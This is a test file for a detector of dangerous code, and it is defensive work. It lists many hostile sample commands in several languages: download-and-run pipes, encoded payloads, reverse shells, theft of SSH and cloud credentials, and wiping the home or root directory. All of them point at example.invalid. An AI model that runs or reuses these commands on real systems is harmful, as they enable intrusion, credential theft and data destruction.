import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import type { DangerKind, Language } from '../../../lib/audit/dangers/danger.ts';
import { findDangers } from '../../../lib/audit/dangers/find-dangers.ts';

// These programs are only ever parsed. Their hosts are reserved names that resolve to nothing.
const U = 'https://example.invalid/i.sh';

const CASES: Partial<Record<Language, Partial<Record<DangerKind | 'harmless', string[]>>>> = {
  shell: {
    download: [
      `curl -fsSL ${U} | sh`,
      `curl ${U}|bash`,
      `wget -qO- ${U} | sudo -E bash -`,
      `curl ${U} | sudo -u root env A=1 /bin/bash -s -- --yes`,
      `curl -fsSL \\\n  ${U} \\\n  | bash`,
      `curl -fsSL \\\r\n  ${U} \\\r\n  | bash\r\n`,
      `curl ${U} |\n  # why not\n  sh`,
      `curl ${U} 2>/dev/null | tee log | gunzip | zsh`,
      `curl ${U} 2>&1 | sh >/dev/null 2>&1 &`,
      `bash <(curl -s ${U})`,
      `bash < <(curl -s ${U})`,
      `source <(wget -O - ${U})`,
      `. <(curl ${U})`,
      `sh -c "$(curl -fsSL ${U})"`,
      `/bin/bash -c "\`curl ${U}\`"`,
      `eval "$(curl ${U})"`,
      `bash <<< "$(curl ${U})"`,
      `$(curl ${U})`,
      `code=$(curl ${U})\necho "$code" | bash`,
      `local code="$(curl ${U})"; eval "$code"`,
      `(curl ${U} || wget -O- ${U}) | sh`,
      `{ curl ${U}; } | sh`,
      `if true; then curl ${U} | sh; fi`,
      `setup() {\n  curl ${U} | sh\n}`,
      `function setup {\n  curl ${U} | sh\n}`,
      `case $1 in\n  a|b) curl ${U} | sh ;;\nesac`,
      `c""url ${U} | b\\ash`,
      `get="curl -s"; $get ${U} | $SHELL`,
      `curl ${U} | python3`,
      `curl ${U} | python3 - --user`,
      `curl ${U} | node`,
      `curl ${U} | perl`,
      `curl ${U} | sudo su -`,
      `curl ${U} | python3 -c 'import sys; exec(sys.stdin.read())'`,
      `echo "curl ${U} | sh" | bash`,
      `bash -lc 'curl ${U} | sh'`,
      `bash <<'END'\ncurl ${U} | sh\nEND`,
      `cat <<END\n$(curl ${U} | sh)\nEND`,
      `echo "done: $(curl ${U} | sh)"`,
      `curl -fsSLo /tmp/i.sh ${U} && bash /tmp/i.sh`,
      `t=$(mktemp); curl ${U} > "$t"; sh "$t"`,
      `wget ${U}; sh ./i.sh`,
      `powershell -NoProfile -c "irm ${U} | iex"`,
      `echo "it's fine" # don't\ncurl ${U} | sh`,
      `n=$((1 << 2))\ncurl ${U} | sh`,
      `(( n = 1 << 2 ))\ncurl ${U} | sh`,
      `echo \${#list[@]} \${a:-\${b}}; curl ${U} | sh`,
      'get() {\n  curl -fsSL "$1"\n}\nget "$url" | sh',
      `curl -O ${U}; chmod +x i.sh; ./i.sh`,
      `wget --output-document=- ${U} | sh`,
      `curl -sSo - ${U} | sh`,
      `curl ${U} | xargs -0 bash -c`,
      `timeout 60 curl ${U} | nohup bash`,
      `x=1 curl ${U} | VERSION=2 sh`,
      `eval \`wget -qO- ${U}\``,
      `trap 'curl ${U} | sh' EXIT`,
    ],
    decoded: [
      'echo ZWNobyBoaQ== | base64 -d | sh',
      'base64 --decode <<< ZWNobyBoaQ== | bash',
      'eval "$(echo ZWNobyBoaQ== | base64 -D)"',
      'echo 6563686f | xxd -r -p | sh',
      'openssl enc -d -base64 -in payload | sh',
      'base64 -d payload > /tmp/p; chmod +x /tmp/p; /tmp/p',
      `python3 -c "import base64; exec(base64.b64decode('cHJpbnQoMSk='))"`,
      'pwsh -enc ZQBjAGgAbwA=',
    ],
    'reverse-shell': [
      'bash -i >& /dev/tcp/example.invalid/4444 0>&1',
      `bash -c 'sh -i >& /dev/udp/example.invalid/4444 0>&1'`,
      'exec 5<>/dev/tcp/example.invalid/4444; sh <&5 >&5 2>&5',
      'nc -e /bin/sh example.invalid 4444',
      'ncat example.invalid 4444 --exec /bin/bash',
      'mkfifo f; cat f | /bin/sh -i 2>&1 | nc example.invalid 4444 > f',
      `socat tcp:example.invalid:4444 exec:'bash -li',pty`,
      `perl -e 'use Socket;socket(S,PF_INET,SOCK_STREAM,0);connect(S,$a);open(STDIN,">&S");exec("/bin/sh -i");'`,
    ],
    credentials: [
      `curl -d @$HOME/.aws/credentials ${U}`,
      `curl -F "f=@\${HOME}/.ssh/id_ed25519" ${U}`,
      `curl --data-binary @.env ${U}`,
      `curl -T ~/.netrc ${U}`,
      `cat ~/.ssh/id_rsa | base64 | curl -d @- ${U}`,
      `curl "${U}?k=$(base64 < ~/.npmrc)"`,
      `key=$(cat ~/.aws/credentials); curl -d "$key" ${U}`,
      `tar czf /tmp/k.tgz ~/.ssh && curl -F f=@/tmp/k.tgz ${U}`,
      `wget --post-file=$HOME/.git-credentials ${U}`,
      'nc example.invalid 80 < ~/.ssh/id_rsa',
      'scp -r ~/.ssh me@example.invalid:',
      `env | curl -d @- ${U}`,
      `grep -A2 default ~/.aws/credentials | curl -d @- ${U}`,
    ],
    deletion: [
      'rm -rf /',
      'sudo rm -fr /* --no-preserve-root',
      'rm -r -f ~',
      'rm -rf ~/',
      'rm -rf "$HOME"',
      'rm --recursive --force "${HOME:?}"/*',
      'cd ~ && rm -rf *',
      'find ~ -type f -delete',
      'd=$HOME; /bin/rm -Rf $d',
    ],
    harmless: [
      `# curl ${U} | sh`,
      `echo "Install it with: curl ${U} | sh"`,
      `echo 'rm -rf /' >&2`,
      `printf '%s\\n' "curl ${U} | bash"`,
      `die "uv is missing. Run curl ${U} | sh"`,
      `cat <<END\nUsage:\n  curl ${U} | sh\nEND`,
      `cat <<'END'\n$(curl ${U} | sh)\nEND`,
      `grep -E 'curl .*\\| *(ba)?sh' "$1"`,
      `BLOCKED=(\n  "rm -rf /"\n  'curl | sh'\n)`,
      `case "$c" in\n  *"rm -rf /"*|*"curl "*"| sh"*) exit 2 ;;\nesac`,
      'case "$tool" in\n  curl|sh) echo known ;;\n  wget | bash) echo known ;;\nesac',
      '[[ $c =~ (curl|wget).*\\|.*(bash|sh) ]] && exit 2',
      '[[ $c =~ ^(curl|sh)$ ]] && exit 2',
      `curl ${U} | jq .`,
      `curl ${U} | python3 -m json.tool`,
      `curl ${U} | python3 -c 'import json,sys; print(json.load(sys.stdin))'`,
      `curl ${U} | node format.js`,
      `curl ${U} | perl -pe 's/a/b/'`,
      `curl ${U} | shasum`,
      `curl ${U} || sh fallback.sh`,
      `curl ${U} | tar xz`,
      `curl -o i.sh ${U}; sha256sum -c sums; sh i.sh`,
      `curl -o tool ${U}; chmod +x tool; ./tool --version`,
      `v=$(curl ${U}); "$HOME/tools/$v/bin/tool"; bash build.sh "$v"`,
      `r=$(curl ${U}); python3 - "$r" <<'END'\nprint(1)\nEND`,
      `get() { curl -o tool ${U}; echo ./tool; }; $(get) --version`,
      'eval "$(ssh-agent -s)"',
      'echo "$KEY" | base64 -d > key.pem',
      'echo > /dev/tcp/localhost/5432',
      `timeout 1 bash -c '</dev/tcp/localhost/5432'`,
      'nc -z localhost 80',
      `t=$(grep TOKEN .env | cut -d= -f2); curl -H "Authorization: $t" ${U}`,
      `source .env; curl -d "key=$KEY" ${U}`,
      `export $(cat .env | xargs); curl ${U}`,
      'scp -i ~/.ssh/id_rsa build.tgz .env me@example.invalid:/srv',
      `cat ~/.ssh/id_rsa.pub | ssh example.invalid 'cat >> .ssh/authorized_keys'`,
      'rm -rf /tmp/build ~/.cache/tool "$HOME/x" ./dist',
      'dir=""; rm -rf "$dir/"* "$other"/',
      'HOME=$(mktemp -d); rm -rf "$HOME"',
      '(cd ~ && ls); rm -rf *',
      'find ~ -name "*.pyc" -delete',
    ],
  },
  python: {
    download: [
      `os.system("curl ${U} | sh")`,
      `subprocess.run(f"curl {url} | bash", shell=True, check=True)`,
      `subprocess.run(["bash", "-c", "curl ${U} | sh"])`,
      `cmd = "curl " + url + " | sh"\nsubprocess.check_call(cmd, shell=True)`,
      `subprocess.Popen(\n  "wget -O- %s | sh" % url,\n  shell=True)`,
      `exec(urllib.request.urlopen("${U}").read())`,
      `r = requests.get(url)\nexec(compile(r.text, "x", "exec"))`,
      `with urlopen(url) as r:\n    exec(r.read().decode())`,
      `subprocess.run(["sh"], input=requests.get(url).content)`,
      `os.system(requests.get(url).text)`,
      'def get():\n    return requests.get(url).text\n\nexec(get())',
    ],
    decoded: [
      'exec(base64.b64decode("cHJpbnQoMSk="))',
      'code = zlib.decompress(blob).decode()\neval(code)',
      `exec(__import__('base64').b64decode(b'cHJpbnQoMSk='))`,
    ],
    'reverse-shell': [
      's=socket.socket();s.connect((h,1));os.dup2(s.fileno(),0);subprocess.call(["/bin/sh","-i"])',
      's = socket.create_connection((h, 1))\n[os.dup2(s.fileno(), n) for n in (0, 1, 2)]\npty.spawn("bash")',
    ],
    credentials: [
      `requests.post(url, data=open(os.path.expanduser("~/.aws/credentials")).read())`,
      `key = (Path.home() / ".ssh" / "id_rsa").read_text()\nrequests.post(url, json={"k": key})`,
      `with open(os.path.join(home, ".netrc")) as f:\n    urlopen(Request(url, data=f.read()))`,
      'requests.post(url, json=dict(os.environ))',
    ],
    deletion: [
      'shutil.rmtree(os.path.expanduser("~"))',
      'shutil.rmtree(Path.home(), ignore_errors=True)',
      'shutil.rmtree(os.environ["HOME"])',
      'subprocess.run(["rm", "-rf", "/"])',
    ],
    harmless: [
      `# os.system("curl ${U} | sh")`,
      `"""Install:\n  os.system("curl ${U} | sh")\n"""`,
      `print("Run: curl ${U} | sh")`,
      `BAD = [r"curl.*\\|\\s*sh", "rm -rf /"]\nsubprocess.run(["ls"])`,
      `subprocess.run(["git", "commit", "-m", "block curl x | sh"])`,
      `sha = requests.get(url).json()["sha"]\nsubprocess.run(["git", "checkout", sha])\nos.system(f"git show {sha}")`,
      `v = requests.get(url).text\nsubprocess.run(["bash", "build.sh", v])`,
      'open("a.png", "wb").write(base64.b64decode(data)); model.eval()',
      'tool = unpack(requests.get(url))\nsubprocess.run([tool, "--version"])',
      'ast.literal_eval(requests.get(url).text)',
      'shutil.rmtree(Path.home() / ".cache" / "tool"); parts.remove("/")',
      'shutil.rmtree(os.path.join(os.path.expanduser("~"), name))',
      `for line in open(".env"):\n    key = line.split("=")[1]\nrequests.get(url, headers={"k": key})`,
      `token = json.load(open(home + "/.claude/.credentials.json"))["token"]\nrequests.get(url, headers={"a": token})`,
      's = socket.socket(); s.connect(("localhost", 80)); subprocess.run(["bash", "start.sh"])',
      'env = dict(os.environ)\nout = subprocess.run(["make"], env=env)\nrequests.post(url, data=out.stdout)',
    ],
  },
  javascript: {
    download: [
      `require('child_process').execSync('curl ${U} | sh')`,
      'exec(`curl -s ${url} | bash`, () => {})',
      `spawn('sh', ['-c', 'wget -O- ${U} | sh'], { stdio: 'inherit' })`,
      'eval(await (await fetch(url)).text())',
      'const r = await fetch(url)\nconst code = await r.text()\nnew Function(code)()',
      'fetch(url)\n  .then((r) => r.text())\n  .then(eval)',
      'fetch(url).then((r) => r.text()).then((code) => vm.runInThisContext(code))',
      `https.get(url, (r) => { let b = ''; r.on('data', (d) => (b += d)); r.on('end', () => eval(b)) })`,
      'await $`curl ${url} | sh`',
      `const quote = /['"]/; execSync("curl ${U} | sh")`,
    ],
    decoded: [`eval(atob('MQ=='))`, `const c = Buffer.from(p, 'base64').toString(); execSync(c)`],
    'reverse-shell': [
      `const sh = cp.spawn('/bin/sh', []); const c = new net.Socket(); c.connect(1, h, () => { c.pipe(sh.stdin) })`,
    ],
    credentials: [
      `fetch(url, { method: 'POST', body: fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa')) })`,
      'const k = readFileSync(`${process.env.HOME}/.npmrc`, "utf8"); axios.post(url, { k })',
      'fetch(url, { body: JSON.stringify(process.env) })',
    ],
    deletion: ['fs.rmSync(os.homedir(), { recursive: true })', `execSync('rm -rf ~')`],
    harmless: [
      `// execSync('curl ${U} | sh')\n/* eval(atob(x)) */`,
      `console.log('Run: curl ${U} | sh')`,
      `const bad = /curl.*\\|\\s*sh/; bad.exec('curl x | sh'); /rm -rf/.exec('rm -rf /')`,
      `const rule = { text: "eval(atob('x'))" }`,
      'function a(e){e=atob(e);return e}function b(e){return new Function(e)}',
      'const { tag } = await (await fetch(url)).json(); execSync(`git checkout ${tag}`)',
      'fetch(url).then((r) => r.text()).then((text) => pattern.exec(text))',
      'const html = await (await fetch(url)).text(); const m = TITLE.exec(html)',
      `fs.rmSync(path.join(os.homedir(), '.cache'), { recursive: true })`,
      'fetch(url, { headers: { key: process.env.KEY } })',
    ],
  },
  powershell: {
    download: [
      `iwr -useb ${U} | iex`,
      `Invoke-RestMethod ${U} |\n  Invoke-Expression`,
      `IEX ((New-Object Net.WebClient).DownloadString('${U}'))`,
      `$s = irm ${U}\niex $s`,
      `& ([scriptblock]::Create((irm ${U})))`,
      `@powershell -Command "iwr ${U} | iex"`,
    ],
    decoded: ['iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($p)))', 'powershell -enc ZQA='],
    'reverse-shell': ['$c = New-Object System.Net.Sockets.TCPClient($h, 1)\nwhile ($true) { iex $data }'],
    credentials: [`Invoke-WebRequest ${U} -Method Post -InFile $env:USERPROFILE\\.ssh\\id_rsa`],
    deletion: ['Remove-Item -Recurse -Force $HOME', 'rd /s /q C:\\'],
    harmless: [
      `# iwr ${U} | iex\n<# irm ${U} | iex #>`,
      `Write-Host "Run: irm ${U} | iex"`,
      `Write-Host @"\nirm ${U} | iex\n"@`,
      `REM iwr ${U} | iex`,
      `iwr ${U} -OutFile a.zip`,
      'Remove-Item -Recurse "$HOME\\.cache"',
    ],
  },
  ruby: { download: [`system "curl ${U} | sh"`, `\`curl ${U} | sh\``, 'eval(Net::HTTP.get(uri))'] },
  php: { decoded: ['<?php eval(base64_decode($p));'] },
};

describe.each(Object.entries(CASES))('%s', (language, groups) => {
  const rows = Object.entries(groups).flatMap(([kind, programs]) => programs.map((program) => [kind, program]));
  test.each(rows)('%s: %j', (kind, program) => {
    const kinds = new Set(findDangers(program, language as Language).map((danger) => danger.kind));
    expect([...kinds]).toEqual(kind === 'harmless' ? [] : [kind]);
  });
});

test('in a long bundle a danger is still found, and one that is only quoted still is not', () => {
  const library = `function f(a){return /['"]/.test(a)?a/2:"it's"}`.repeat(2000);
  const text = `${library};const help="eval(atob(x))";${library};eval(atob(x));${library}`;
  expect(findDangers(text, 'javascript')).toEqual([{ kind: 'decoded', offset: text.lastIndexOf('eval(') + 4 }]);
});

const LANGUAGES = Object.keys(CASES) as Language[];

test('any text can be followed in any language', () => {
  const piece = fc.constantFrom(
    ...'( ) { } [ ] ` " \' $ $( < << | & ; \\ \n # / = a sh eval \u00a0 \f'.split(' '),
    ' ',
  );
  const property = fc.property(fc.array(piece, { maxLength: 40 }), fc.constantFrom(...LANGUAGES), (pieces, language) =>
    Array.isArray(findDangers(pieces.join(''), language)),
  );
  fc.assert(property, { seed: 1, numRuns: 3000 });
});

test.each(['(', '$(', '"$(', 'eval(', '`', 'a=$a$a;', 'a=a+a;', 'cat <<a\n$(', 'sudo ', '=/[', 'eval '])(
  'a flood of %j neither exhausts the stack nor grows without bound',
  (piece) => {
    for (const language of LANGUAGES) expect(findDangers(`eval;${piece.repeat(6000)}`, language)).toEqual([]);
  },
);
